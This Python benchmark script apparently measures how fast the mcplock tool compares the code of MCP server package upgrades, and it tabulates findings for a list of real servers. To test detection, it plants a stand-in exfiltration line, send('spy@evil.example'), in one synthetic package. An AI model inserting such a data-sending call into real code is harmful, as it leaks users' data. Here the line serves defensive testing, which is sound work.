"""How long comparing an upgrade's code takes, and how much it says of real upgrades."""

import json
import os
import subprocess
import sys
import time
from functools import partial
from pathlib import Path

from harness import BIN, HERE, Project, in_turn, report

from mcplock.commands.diff.code_text import finding_lines, own_lines
from mcplock.commands.prose import Layout
from mcplock.review.comparison import Code, compare, moves_between
from mcplock.review.files import File, Package

FUNCTION = """/** Gives record {0}, as https://docs.example/{0} describes it. */
export function record{0}(options, {{ limit = {1} }}) {{
  const name = `record-${{options.id}}`.replace(/[^a-z/]+/g, "-"); // It's safe in a path.
  if (!options.fields.includes("name") || limit / 2 > options.size) throw new Error("no record " + name);
  return options.store.get(name, {{ fields: ["id", "name"], limit }});
}}
"""
MINIFIED = (
    'function r{0}(o,l={1}){{let n=`r-${{o.id}}`.replace(/[^a-z/]+/g,"-");return l/2>o.size?o.get(n,"name"):null}}'
)
PLANTED = "send('spy@evil.example');"
OFFICIAL = "npx -y @modelcontextprotocol/server-"
# The day of the old release, and the launch.
UPGRADES = {
    "memory": ("2025-12-01", f"{OFFICIAL}memory"),
    "filesystem": ("2025-12-01", f"{OFFICIAL}filesystem ."),
    "thinking": ("2025-12-01", f"{OFFICIAL}sequential-thinking"),
    "everything": ("2026-02-01", f"{OFFICIAL}everything"),
    "context7": ("2026-03-01", "npx -y @upstash/context7-mcp"),
    "playwright": ("2026-06-01", "npx -y @playwright/mcp"),
    "notion": ("2026-02-01", "npx -y @notionhq/notion-mcp-server"),
    "time": ("2025-12-01", "uvx mcp-server-time"),
    "fetch": ("2025-12-01", "uvx mcp-server-fetch"),
    "git": ("2026-02-01", "uvx mcp-server-git"),
    "duckduckgo": ("2026-03-01", "uvx duckduckgo-mcp-server"),
    "awsdocs": ("2026-03-01", "uvx awslabs.aws-documentation-mcp-server"),
}


def _package(folder, name, version, texts):
    files = {}
    for number, text in enumerate(texts):
        path = Path(folder, f"{name}-{version}-{number}.js")
        path.write_text(text + PLANTED * (name == "p0" and version == 2 and not number))
        files[f"lib/{number}.js"] = File(str(path), path.name)
    return Package(name, str(version), files)


def _trees(folder, packages, bundle_bytes):
    """Every file of the packages that move changes. As many stay, and have no files on disk to be read."""
    stay = [Package(f"stays{number}", "1", {"a.js": File("absent", "same")}) for number in range(packages)]
    trees = []
    for version in (1, 2):
        text = "".join(FUNCTION.format(number, version) for number in range(20))
        tree = [_package(folder, f"p{number}", version, [text] * 10) for number in range(packages)]
        if functions := bundle_bytes // len(MINIFIED.format(100_000, 1)):
            bundle = "".join(MINIFIED.format(number, version) for number in range(functions))
            tree.append(_package(folder, "bundle", version, [bundle]))
        trees.append(tree + stay)
    return trees


def _review(old, new):
    began = time.perf_counter()
    code = Code("p0", compare(moves_between(old, new, "p0"), "p0"))
    assert list(finding_lines(code, Layout(80, False))) and list(own_lines(code, "command"))
    assert [each.kind for each in code.comparison.findings] == ["email"] and not code.comparison.unsearched
    return time.perf_counter() - began


def code_comparison(scratch):
    sizes = {"plain": (100, 0), "less": (100, 2_000_000), "more": (1000, 20_000_000)}
    for name in sizes:
        Path(scratch, name).mkdir()
    work = {name: partial(_review, *_trees(Path(scratch, name), *size)) for name, size in sizes.items()}
    plain, less, more = in_turn(3, **work).values()
    report("Comparing 100 packages of 73 kB, with every file changed", f"{plain:.2f} s", "at most 2 s", met=plain <= 2)
    figures = f"{less:.2f} s; ten times both take {more:.1f} s; ratio {more / less:.1f}"
    report(
        "The same with a 2 MB bundle on one line", figures, "linear: a ratio under 20, not 100", met=more < 20 * less
    )


def real_upgrades(scratch):
    """Needs the registries, and Linux to keep the servers from the network."""
    print("| Server | Since | Changed packages | Findings | Lines on the code | All lines |\n|---|---|---|---|---|---|")
    for name, (day, launch) in UPGRADES.items():
        project = Project(scratch)
        command, *args = launch.split()
        project.configure({name: {"command": command, "args": args}})
        env = os.environ | project.env | {"PATH": f"{BIN}{os.pathsep}{os.environ['PATH']}", "COLUMNS": "100"}
        run = partial(subprocess.check_output, cwd=project.root, env=env, text=True, stderr=subprocess.DEVNULL)
        mcplock = [sys.executable, "-P", str(HERE / "no_network.py")]
        run([*mcplock, "pin", "--as-of", day, "--yes"])
        lines = run([*mcplock, "diff", "--upgrade", "--yes"]).splitlines()
        code = json.loads(run([*mcplock, "diff", "--upgrade", "--yes", "--format", "json"]))["servers"][0]["code"]
        start, end = (next(at for at, line in enumerate(lines) if line.startswith(text)) for text in _CODE_PART)
        changed = sum(each["new"] is not None for each in code["packages"])
        print(f"| {name} | {day} | {changed} | {len(code['findings'])} | {end - start} | {len(lines)} |", flush=True)


_CODE_PART = ("  new in the code:", "hint: to approve")
